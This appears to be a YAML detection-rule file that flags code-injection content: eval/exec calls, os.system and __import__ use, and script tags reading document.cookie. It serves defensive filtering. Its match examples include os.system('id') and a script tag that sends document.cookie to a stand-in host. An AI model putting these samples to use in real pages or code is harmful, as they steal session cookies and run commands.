category: code_injection
up_to: unknown
message: This holds code that runs other code; leave it out of the cache, or have the operator switch off code_injection.
rules:
  - id: code.evaluation
    raw: true
    patterns:
      - '(?:^|[^a-z0-9_.])(?:eval|exec)\s*\('
      - '(?-u:\b)(?:window|globalThis|global|top|parent|builtins|__builtins__|child_process)\.(?:eval|exec)\s*\('
      - '__import__\s*\(|(?-u:\b)os\.(?:system|popen)\s*\(|__subclasses__\s*\('
    matches:
      - eval (x)
      - window.eval(x)
      - __import__('os')
      - then os.system("id")
    passes:
      - information retrieval (IR)
      - cursor.execute(sql)
      - model.eval() and pattern.exec(line)
  - id: code.script
    raw: true
    patterns:
      - '<script(?-u:\b)[^<]*(?:document\.cookie|alert\s*\()'
    matches:
      - <script>fetch("//x.example?" + document.cookie)</script>
    passes:
      - <script src="app.js"></script>
